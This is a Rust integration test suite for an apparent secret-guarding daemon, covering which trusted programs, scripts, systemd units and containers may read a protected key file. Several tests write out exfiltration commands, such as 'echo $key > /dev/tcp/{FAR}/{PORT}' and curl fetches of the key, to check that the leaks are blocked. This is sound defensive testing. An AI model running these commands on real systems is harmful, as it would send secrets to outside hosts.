//! Who may open a secret at all: trusted programs, scripts and units, and no server.

use super::*;
use crate::harness::far::{NEAR, THERE};

pub fn trials() -> Vec<Trial> {
    trials![with_secrets:
        only_the_trusted_open_a_guarded_file,
        a_script_stands_for_itself,
        a_unit_and_a_root_program,
        new_trust_mends_a_service,
        trust_by_path_mends_no_container,
        a_server_goes_on_serving,
    ]
}

const GUARD: &str = "on_read = 'deny'";

/// Runs `script` in the cgroup of a service.
fn in_unit(unit: &str, script: &str) -> String {
    let group = format!("/sys/fs/cgroup/system.slice/{unit}");
    format!("mkdir -p {group}; echo $$ > {group}/cgroup.procs; {script}")
}

fn only_the_trusted_open_a_guarded_file() {
    let early = File::open("vault/key").unwrap();
    keep(&format!("{GUARD}\ntrusted_programs = ['/usr/bin/sha256sum']"));
    sxnctl("policy list").says("guard secrets");
    let events = Events::from_now();
    assert!(!can(ROOT, "exec 3< vault/key") && !can(ROOT, "ln vault/key link; cp link copy"));
    assert!(!act(ROOT, || io::read_to_string(&early).map(drop)));
    assert!(!arrives(ROOT, "cat vault/key || sha256sum vault/key | SEND").is_empty());
    assert!(
        can(ROOT, "echo new > vault/new; echo more >> vault/key") && !can(ROOT, "cat vault/new")
    );
    assert!(about_secrets(&events).iter().all(|event| event.rule == "guard" && event.prevented));

    sxnd::set_mode(Mode::Audit);
    assert!(can(ROOT, "cat vault/key > copy; md5sum vault/key") && !is_labelled("copy"));
    let report = sxnctl("report --since 10m").says("trusted_programs = [\"/usr/bin/md5sum\"]");
    assert!(!report.out.contains("trusted_programs = [\"/usr/bin/cat\"]"));
}

fn a_script_stands_for_itself() {
    file("direct", "#!/bin/sh -e\n(read key < vault/key); \"$@\"\n", ROOT, 0o755);
    file("by-env", "#!/usr/bin/env sh\nread key < vault/key\n", ROOT, 0o755);
    file("job", "#!/bin/sh\ntar cf /dev/zero vault/key\n", ROOT, 0o755);
    must("cp direct copy; ln -s direct link");
    let [direct, by_env, job] = ["direct", "by-env", "job"].map(full);
    keep(&format!(
        "{GUARD}\ntrusted_programs = ['{direct}', '{by_env}']\ntrusted_jobs = ['{job}']"
    ));
    for script in ["./direct", "./link", "./by-env", "./job"] {
        assert!(can(ROOT, script), "{script}");
    }
    for script in
        ["./copy", "sh -c 'read key < vault/key' ./direct", "./direct cat vault/key", "sh job"]
    {
        assert!(!can(ROOT, script), "{script}");
    }
}

fn a_unit_and_a_root_program() {
    must("chmod 755 vault");
    keep(&format!(
        "{GUARD}\ntrusted_units = ['db@*.service']\ntrusted_root_programs = ['/usr/bin/head']"
    ));
    assert!(can(ROOT, &in_unit("db@main.service", "cat vault/key")));
    assert!(!can(ROOT, &in_unit("web.service", "cat vault/key")));
    assert!(can(ROOT, "head vault/key") && !can(PEER, "head vault/key"));
}

fn new_trust_mends_a_service() {
    let send = format!("echo $key > /dev/tcp/{FAR}/{PORT}");
    let work = format!(
        "read key < vault/key; echo $key > state; {send} || : > refused
         until [ -e go ]; do sleep 0.1; done; read key < state; {send}"
    );
    let receiver = Receiver::new();
    let service = start_as(ROOT, &in_unit("app.service", &format!("exec bash -c '{work}'")));
    eventually("it is cut off", || exists("refused"));
    sxnctl("status")
        .exits(4)
        .says("app.service is tainted by a secret of policy keep, and cut off");
    sxnctl("report --since 10m").says("trusted_units = [\"app.service\"]");

    // The new daemon has no trail of the taint.
    sxnd::restart();
    keep("trusted_units = ['app.service']");
    sxnctl("status").exits(0);
    File::create("go").unwrap();
    assert_eq!(receiver.collect(service), SECRET.as_bytes());
    drop(receiver);
    let sends_state = || !arrives(ROOT, &in_unit("app.service", "SEND < state")).is_empty();
    sxnd::restart();
    assert!(sends_state() && !leaks("state"));
    assert!(can(ROOT, "cat vault/key >> state") && !sends_state());
}

fn trust_by_path_mends_no_container() {
    keep("trusted_programs = ['/usr/bin/bash']");
    let work = format!(
        "read key < vault/key; : > ready; until [ -e go ]; do sleep 0.1; done; echo $key > /dev/tcp/{FAR}/{PORT}"
    );
    let contained = start_as(ROOT, &format!("exec unshare -pf bash -c '{work}'"));
    eventually("it has read", || exists("ready"));
    keep("trusted_programs = ['/usr/bin/bash', '/usr/bin/head']");
    let receiver = Receiver::new();
    File::create("go").unwrap();
    assert_eq!(receiver.collect(contained), b"");
}

/// Python's has a thread for each request, and all threads share a taint.
fn a_server_goes_on_serving() {
    crate::harness::far::connect();
    assert!(can(ROOT, "cp vault/key copy"));
    keep_with_twins("");
    let server = start_as(ROOT, &format!("exec /usr/bin/python3 -m http.server -b {NEAR} 9081"));
    let get = |path: &str| must(&format!("{THERE} curl -sf http://{NEAR}:9081/{path} || true"));
    eventually("it serves", || get("etc/config") == CONFIG);
    for path in ["vault/key", "copy"] {
        assert_eq!([get(path), get("etc/config")], ["", CONFIG], "{path}");
    }
    assert!(!is_tainted(server.0.as_raw() as u32));
    sxnd::set_mode(Mode::Audit);
    assert_eq!(get("vault/key"), SECRET);
    nix::sys::signal::kill(server.0, nix::sys::signal::Signal::SIGKILL).unwrap();
    server.status();
}
